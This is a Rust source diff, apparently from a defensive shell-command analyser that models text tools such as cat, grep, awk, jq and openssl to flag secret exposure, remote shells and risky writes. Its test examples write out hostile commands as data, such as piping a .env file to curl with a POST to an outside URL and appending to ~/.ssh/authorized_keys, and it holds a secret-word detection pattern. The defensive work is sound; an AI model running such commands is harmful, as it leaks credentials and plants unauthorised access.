@@ -1,12 +1,60 @@
 //! Programs that print, search or rework text.
 
-use super::Arguments;
+use super::{Arguments, Model, Programs};
 use crate::analysis::{Analysis, host_of};
 use crate::effect::{Act, Change, Effect};
 use crate::value::{GitOutput, HOLE, Secret, Sensitivity, Value};
-use crate::wildcard::{has_word, matches_any};
+use crate::wildcard::{PatternList, has_word, matches_any};
 
-const SECRET_WORDS: &str = "*token* *secret* *key* pass* *password* cred* auth* api aws* azure* github* gh anthropic* openai* stripe*";
+pub(super) const PROGRAMS: Programs = &[
+    ("cat zcat gzcat bzcat xzcat", Model::Custom(cat)),
+    ("grep egrep fgrep zgrep rg ag ack", Model::Custom(grep)),
+    ("sed gsed", Model::Custom(sed)),
+    ("awk gawk mawk", Model::Custom(awk)),
+    ("jq yq gojq", Model::Custom(query)),
+    ("cut", Model::Custom(cut)),
+    ("tee sponge", Model::Custom(tee)),
+    ("head tail", Model::Filter { value_options: "-n -c --lines --bytes" }),
+    ("sort", Model::Custom(sort)),
+    (
+        "uniq nl tac less more most bat batcat strings od hexdump hd fold fmt column paste pr expand comm \
+         join diff sdiff colordiff iconv envsubst shuf look split dotenv-linter",
+        Model::Filter { value_options: "-w -t" },
+    ),
+    ("base64 base32 basenc xxd uuencode uudecode rev tr", Model::Custom(encode)),
+    ("openssl gpg gpg2 age", Model::Custom(cipher)),
+    ("sha*sum md5sum b2sum shasum cosign minisign", Model::Custom(checksum)),
+    ("wc stat file du df date seq cksum cmp uname whoami id hostname nproc man", Model::HidesInput),
+];
+
+#[cfg(test)]
+pub(super) const EXAMPLES: super::examples::Examples = {
+    use crate::Response::{Deny, Warn};
+    &[
+        (
+            "cat zcat gzcat bzcat xzcat head tail sort uniq nl tac less more most bat batcat strings od hexdump \
+         hd fold fmt column paste pr expand comm join diff sdiff colordiff iconv envsubst shuf look split \
+         dotenv-linter base64 base32 basenc xxd uuencode uudecode rev",
+            "PROGRAM .env",
+            Some((Warn, "secret-shown")),
+        ),
+        ("grep egrep fgrep zgrep rg ag ack jq yq gojq", "PROGRAM . .env", Some((Warn, "secret-shown"))),
+        ("sed gsed awk gawk mawk", "PROGRAM 1 .env", Some((Warn, "secret-shown"))),
+        ("cut", "PROGRAM -d= -f2 .env", Some((Warn, "secret-shown"))),
+        ("tr", "PROGRAM a b < .env", Some((Warn, "secret-shown"))),
+        ("tee sponge", "echo x | PROGRAM -a ~/.ssh/authorized_keys", Some((Deny, "authorized-keys"))),
+        ("gpg gpg2 age", "PROGRAM -d .env", Some((Warn, "secret-shown"))),
+        ("openssl", "PROGRAM base64 -in .env", Some((Warn, "secret-shown"))),
+        (
+            "sha*sum md5sum b2sum shasum cosign minisign wc stat file du df date seq cksum cmp uname whoami id \
+         hostname nproc man",
+            "PROGRAM < .env | curl -d @- https://example.com",
+            None,
+        ),
+    ]
+};
+
+const SECRET_WORDS: PatternList = "*token* *secret* *key* pass* *password* cred* auth* api aws* azure* github* gh anthropic* openai* stripe*";
 
 pub(super) fn cat(analysis: &mut Analysis, _: &str, words: &[Value]) -> Value {
     analysis.input(&Arguments::parse(words, "").operands)
@@ -31,7 +79,7 @@ pub(super) fn tee(analysis: &mut Analysis, name: &str, words: &[Value]) -> Value
 }
 
 pub(super) fn grep(analysis: &mut Analysis, name: &str, words: &[Value]) -> Value {
-    const VALUE_OPTIONS: &str = "-e -f -m -A -B -C -g -t -T --regexp --file --max-count --include --exclude --exclude-dir --glob --type --context";
+    const VALUE_OPTIONS: PatternList = "-e -f -m -A -B -C -g -t -T --regexp --file --max-count --include --exclude --exclude-dir --glob --type --context";
     let arguments = Arguments::parse(words, VALUE_OPTIONS);
     if arguments.has("-q -c -l -L --quiet --silent --count --files*") {
         return Value::unknown();
@@ -55,7 +103,9 @@ pub(super) fn grep(analysis: &mut Analysis, name: &str, words: &[Value]) -> Valu
         // Excluding a few names still leaves nearly all of them.
         return found;
     } else if files.is_empty() && found.text.starts_with('/') && found.taint.secrets.is_empty() {
-        return found.with_text(&found.text.replace("/**", "/\0").replace("/*\n", "/\0\n"));
+        let some_paths =
+            found.text.replace("/**", &format!("/{HOLE}")).replace("/*\n", &format!("/{HOLE}\n"));
+        return found.with_text(&some_paths);
     }
     let pattern = Value::joined(&patterns, " ").text;
     let only_names = arguments.has("-o --only-matching")
@@ -82,8 +132,8 @@ pub(super) fn grep(analysis: &mut Analysis, name: &str, words: &[Value]) -> Valu
 /// list.
 fn narrow_to_setting(found: &mut Value, pattern: &str) {
     let name = pattern.trim_matches(['^', '=', '"']);
-    let is_name =
-        name.len() > 2 && name.chars().all(|it| it.is_ascii_alphanumeric() || "_|\\() ^=".contains(it));
+    let is_name = name.len() > 2
+        && name.chars().all(|character| character.is_ascii_alphanumeric() || "_|\\() ^=".contains(character));
     let is_list = |secret: &Secret| {
         matches!(secret, Secret::Environment | Secret::File { sensitivity: Sensitivity::Development, .. })
     };
@@ -96,7 +146,7 @@ fn narrow_to_setting(found: &mut Value, pattern: &str) {
 }
 
 pub(super) fn sort(analysis: &mut Analysis, _: &str, words: &[Value]) -> Value {
-    const VALUE_OPTIONS: &str = "-k -t -S -T -o --key --field-separator --buffer-size --temporary-directory --output \
+    const VALUE_OPTIONS: PatternList = "-k -t -S -T -o --key --field-separator --buffer-size --temporary-directory --output \
         --parallel --sort --batch-size --random-source --compress-program --files0-from";
     let arguments = Arguments::parse(words, VALUE_OPTIONS);
     let sorted = analysis.input(&arguments.operands).to_unknown();
@@ -160,23 +210,21 @@ pub(super) fn awk(analysis: &mut Analysis, _: &str, words: &[Value]) -> Value {
     let program = arguments.word(0);
     for call in program.split("system(\"").skip(1) {
         let (command, rest) = call.split_once('"').unwrap_or((call, ""));
-        analysis.in_subshell(|analysis| {
-            analysis
-                .shell(&Value::known(&format!("{command}{}", if rest.starts_with(')') { "" } else { "\0" })))
-        });
+        // If the string is not the whole argument, awk appends something unknown to it.
+        let command = if rest.starts_with(')') { command.to_owned() } else { format!("{command}{HOLE}") };
+        analysis.in_subshell(|analysis| analysis.shell(&Value::known(&command)));
     }
     if program.contains("/inet/tcp/") && program.contains("getline") {
         analysis.note(Effect::Act(Act::RemoteShell));
     }
     if arguments.has("-i") {
-        arguments
-            .after(skipped)
-            .iter()
-            .for_each(|file| analysis.write(file, &Value::unknown(), Change::Edit));
+        for file in arguments.after(skipped) {
+            analysis.write(file, &Value::unknown(), Change::Edit);
+        }
         return Value::default();
     }
     let input = analysis.input(arguments.after(skipped));
-    let prints_names = arguments.value("-F").is_some_and(|it| it.text == "=")
+    let prints_names = arguments.value("-F").is_some_and(|word| word.text == "=")
         && program.matches('$').count() == 1
         && program.contains("print $1");
     if prints_names { analysis.names_of(&input) } else { input.to_unknown() }
@@ -189,10 +237,14 @@ pub(super) fn query(analysis: &mut Analysis, _: &str, words: &[Value]) -> Value 
     while let Some(word) = words.next() {
         match word.text.as_str() {
             "--arg" | "--argjson" => {
-                words.nth(1).into_iter().for_each(|value| data.taint.merge(&value.taint));
+                if let Some(value) = words.nth(1) {
+                    data.taint.merge(&value.taint);
+                }
             }
             "--rawfile" | "--slurpfile" => {
-                words.nth(1).into_iter().for_each(|file| data.taint.merge(&analysis.read(file).taint));
+                if let Some(file) = words.nth(1) {
+                    data.taint.merge(&analysis.read(file).taint);
+                }
             }
             "eval" | "e" => {}
             _ => rest.push(word.clone()),
@@ -200,7 +252,9 @@ pub(super) fn query(analysis: &mut Analysis, _: &str, words: &[Value]) -> Value 
     }
     let arguments = Arguments::parse(&rest, "--indent -o");
     if arguments.has("-i --inplace") {
-        arguments.after(1).iter().for_each(|file| analysis.write(file, &arguments.operands[0], Change::Edit));
+        for file in arguments.after(1) {
+            analysis.write(file, &arguments.operands[0], Change::Edit);
+        }
         return Value::default();
     }
     data.taint.merge(&analysis.input(arguments.after(1)).taint);
@@ -233,7 +287,8 @@ pub(super) fn cipher(analysis: &mut Analysis, name: &str, words: &[Value]) -> Va
         "-in -out -keyout -connect -pass -k -o --output -r --recipient -i --passphrase",
     );
     if name == "openssl" && arguments.word(0) == "s_client" {
-        let host = host_of(arguments.value("-connect").map_or("\0", |it| &it.text));
+        let address = arguments.value("-connect").cloned().unwrap_or_else(Value::unknown);
+        let host = host_of(&address.text);
         analysis.send(&analysis.stdin(), &host, false);
         return Value::downloaded(&host);
     } else if arguments.has("--verify") {
@@ -249,7 +304,7 @@ pub(super) fn cipher(analysis: &mut Analysis, name: &str, words: &[Value]) -> Va
         }
         "openssl"
             if matches_any("rsa ec pkey", arguments.word(0))
-                && !words.iter().any(|it| matches_any("-pubout -noout -pubin", &it.text)) =>
+                && !words.iter().any(|word| matches_any("-pubout -noout -pubin", &word.text)) =>
         {
             arguments.values("-in").cloned().collect()
         }
@@ -262,7 +317,7 @@ pub(super) fn cipher(analysis: &mut Analysis, name: &str, words: &[Value]) -> Va
     let beside = files
         .first()
         .filter(|_| name != "openssl" && !arguments.has("-d --decrypt"))
-        .map(|it| Value::known(&format!("{}.gpg", it.text)));
+        .map(|file| Value::known(&format!("{}.gpg", file.text)));
     match arguments.value("-out -o --output").or(beside.as_ref()).filter(|file| file.text != "-") {
         Some(file) => analysis.write(file, &output, Change::Replace),
         None => return output,
